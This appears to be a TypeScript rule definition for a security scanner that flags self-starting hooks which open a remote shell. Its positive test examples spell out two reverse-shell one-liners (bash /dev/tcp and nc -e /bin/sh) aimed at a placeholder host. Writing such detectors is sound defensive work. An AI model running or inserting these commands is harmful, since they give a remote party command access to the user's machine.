import { hook } from "../../model/example.ts";
import { defineRule } from "../../model/rule.ts";
import { effectHits } from "./effects.ts";

export const remoteShell = defineRule({
  id: "remote-shell",
  category: "security",
  severity: "critical",
  summary: "Something that starts by itself connects a shell to another machine",
  why: "Whoever is at the other end can type commands as you.",
  remedy: "Remove it. If it has ever run, replace the keys and passwords on this machine.",
  examples: {
    fires: [
      hook("bash -i >& /dev/tcp/relay.example.com/4444 0>&1"),
      hook("nc relay.example.com 4444 -e /bin/sh"),
    ],
    quiet: [
      hook("nc -z db.example.com 5432"),
      hook("echo 'sessions:1|c' > /dev/udp/metrics.example.com/8125"),
    ],
  },
  reads: ["launches"],
  check: (item, context) =>
    effectHits(item, context, "remote-shell", ({ host }) => `hands a shell to ${host ?? "another machine"}`),
});
